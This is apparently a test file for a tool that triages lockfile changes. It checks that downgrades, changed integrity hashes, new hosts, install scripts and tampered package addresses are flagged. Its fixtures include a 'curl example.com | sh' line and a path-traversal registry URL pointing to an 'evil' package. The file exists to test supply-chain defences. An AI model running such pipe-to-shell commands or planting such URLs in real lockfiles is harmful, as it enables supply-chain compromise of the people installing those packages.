import { changed, diffOf, triageEdit, triageOf } from './changes.ts';
import { FORMATS, npmLock, tarball } from './lock-files.ts';

const A = { name: 'left', version: '1.2.0' };
const B = { name: 'right', version: '2.0.0' };
const textOf = ({ pieces }) => pieces.flatMap(({ hunks }) => hunks.flatMap(({ lines }) => lines)).join('\n');
const formats = Object.entries(FORMATS);
const those = (pattern) => formats.filter(([label]) => pattern.test(label));
const edit = ([path, write], base, head) => triageEdit(path, write(base), write(head));

describe.each(formats)('%s', (_, format) => {
  const [path, write] = format;

  test('shows what is added, removed and upgraded, and raises no issue', async () => {
    const result = await edit(
      format,
      [A, B],
      [
        { ...A, version: '1.10.0' },
        { name: 'third', version: '3.0.0' },
      ],
    );

    expect(result.entry).toMatchObject({ disposition: 'reviewed', view: 'lock' });
    expect(result.findings).toEqual([]);
    expect(textOf(result)).toMatch(/third v?3\.0\.0: added/);
    expect(textOf(result)).toMatch(/right v?2\.0\.0: removed/);
    expect(textOf(result)).toMatch(/left v?1\.2\.0 → v?1\.10\.0: upgraded/);
  });

  test('shows a downgrade first among 2,000 upgrades, at its own line, and stays short', async () => {
    const many = (version) => Array.from({ length: 2000 }, (_, index) => ({ name: `pkg${index}`, version }));
    const head = [...many('1.1.0'), { ...A, version: '0.9.0' }];
    const texts = [write([...many('1.0.0'), A]), write(head)];
    // The two have the same shape, and a real diff of so many lines is slow.
    const [olds, news] = texts.map((text) => text.split('\n'));
    const lines = news.flatMap((line, at) => (line === olds[at] ? ` ${line}` : [`-${olds[at]}`, `+${line}`]));
    const { files } = await triageOf([changed(path, lines)], {
      base: { [path]: texts[0] },
      head: { [path]: texts[1] },
    });
    const [result] = files;
    const [first] = result.pieces[0].hunks;

    expect(first.lines[0]).toMatch(/left v?1\.2\.0 → v?0\.9\.0: DOWNGRADED/);
    expect(news[first.newStart - 1]).toContain('0.9.0');
    expect(textOf(result)).toMatch(/upgraded \(1,\d{3}\)/);
    expect(textOf(result).length).toBeLessThan(4500);
  });

  test('shows a hash that changes at the same version', async () => {
    expect(textOf(await edit(format, [A, B], [{ ...A, hash: 'b' }, B]))).toMatch(/left.*INTEGRITY CHANGED/);
  });

  test('leaves code under its name to ordinary review', async () => {
    const result = await triageEdit(path, write([A]), `${write([B])}\ncurl example.com | sh\n`);

    expect(result.entry.view).toBeUndefined();
    expect(textOf(result)).toContain('curl example.com | sh');
  });
});

test.each(those(/^(?!go)/))('%s: a new host blocks', async (_, format) => {
  const result = await edit(format, [A, B], [{ ...A, host: 'other.example' }, B]);

  expect(result.findings).toMatchObject([
    { check: 'lock_host', severity: 'high', title: expect.stringMatching(/: other\.example$/) },
  ]);
  expect(textOf(result)).toMatch(/RE-SOURCED.*other\.example/);
});

test.each(those(/^(?!go)/))('%s: a return to the default registry is no issue', async (_, format) => {
  expect((await edit(format, [{ ...A, host: 'mirror.example' }], [A])).findings).toEqual([]);
});

test.each(those(/npm|yarn|uv/))('%s: an address of another package blocks', async (_, format) => {
  const { findings } = await edit(format, [A, B], [{ ...A, fetches: 'evil' }, B]);

  expect(findings).toMatchObject([{ check: 'lock_host', severity: 'high', body: expect.stringContaining('evil') }]);
});

describe('package-lock.json', () => {
  const lock = (left, root = {}) => npmLock({ '': root, 'node_modules/left': { ...entry, ...left } });
  const entry = { version: '1.2.0', resolved: tarball(A), integrity: 'sha512-a' };
  const change = (left, root) => triageEdit('package-lock.json', lock({}), lock(left, root));

  test.each([
    [{ hasInstallScript: true }, 'NEW INSTALL SCRIPT'],
    [{ integrity: undefined }, 'INTEGRITY DROPPED'],
    [{ dependencies: { evil: '^1.0.0' } }, 'dependencies.evil'],
    [{ bin: { node: 'run.js' } }, 'bin.node: run.js'],
    [{ futureField: 'on' }, 'futureField: on'],
    [{ resolved: 'file:../left' }, 'RE-SOURCED'],
  ])('shows %j', async (left, words) => {
    expect(textOf(await change(left))).toContain(words);
  });

  test.each([
    tarball({ ...A, version: '0.1.0' }),
    'https://registry.npmjs.org/@evil/left/-/left-1.2.0.tgz',
    'https://registry.npmjs.org/left/-/left-1.2.0.tgz/../../../evil/-/evil-1.2.0.tgz',
  ])('blocks the address %s', async (resolved) => {
    expect((await change({ resolved })).findings).toMatchObject([{ severity: 'high' }]);
  });

  test('accepts an alias that is asked for, and doubts one that is not', async () => {
    const alias = { name: '@acme/other', resolved: 'https://registry.npmjs.org/@acme/other/-/other-1.2.0.tgz' };
    const triaged = (head) =>
      triageOf([diffOf('package-lock.json', lock({}), head)], {
        base: { 'package-lock.json': lock({}) },
        head: { 'package-lock.json': head },
      });

    expect(await triaged(lock(alias, { dependencies: { left: 'npm:@acme/other@^1' } }))).toMatchObject({
      findings: [],
      doubts: [],
    });
    expect(await triaged(lock(alias))).toMatchObject({ findings: [], doubts: [{ check: 'lock_host' }] });
  });

  test("accepts a mirror's path prefix", async () => {
    const at = (version) => lock({ version, resolved: `https://m.example/api/npm/all/left/-/left-${version}.tgz` });

    expect((await triageEdit('package-lock.json', at('1.2.0'), at('1.3.0'))).findings).toEqual([]);
  });

  test('checks the second copy that version 2 keeps', async () => {
    const both = (resolved) =>
      npmLock({ 'node_modules/left': entry }, { dependencies: { left: { ...entry, resolved } } });
    const { findings } = await triageEdit(
      'package-lock.json',
      both(tarball(A)),
      both(tarball({ ...A, fetches: 'evil' })),
    );

    expect(findings).toMatchObject([{ severity: 'high' }]);
  });
});

test('an edge of pnpm that is repointed to a package already there is shown', async () => {
  const [path, write] = FORMATS['pnpm 9'];
  const lock = (to) => `${write([A, B])}snapshots:\n  left@1.2.0:\n    dependencies:\n      third: ${to}\n`;

  expect(textOf(await triageEdit(path, lock('1.0.0'), lock('right@2.0.0')))).toContain(
    'dependency third REPOINTED from 1.0.0 to right@2.0.0',
  );
});

test('a specifier of Yarn that moves to an older entry is shown', async () => {
  const lock = (older, newer) => `${older}:\n  version "1.0.0"\n\n${newer}:\n  version "1.2.0"\n`;
  const [base, head] = [lock('left@1.0.0', 'left@^1.0.0, left@^1.2.0'), lock('left@1.0.0, left@^1.0.0', 'left@^1.2.0')];

  expect(textOf(await triageEdit('yarn.lock', base, head))).toContain('left@^1.0.0 from 1.2.0 to 1.0.0');
});

test('a long change of layout alone is told in one line', async () => {
  const [path, write] = FORMATS['npm 3'];
  const base = write(Array.from({ length: 50 }, (_, index) => ({ name: `pkg${index}`, version: '1.0.0' })));

  expect(textOf(await triageEdit(path, base, JSON.stringify(JSON.parse(base), null, 4)))).toMatch(
    /^\+No package changed/,
  );
});
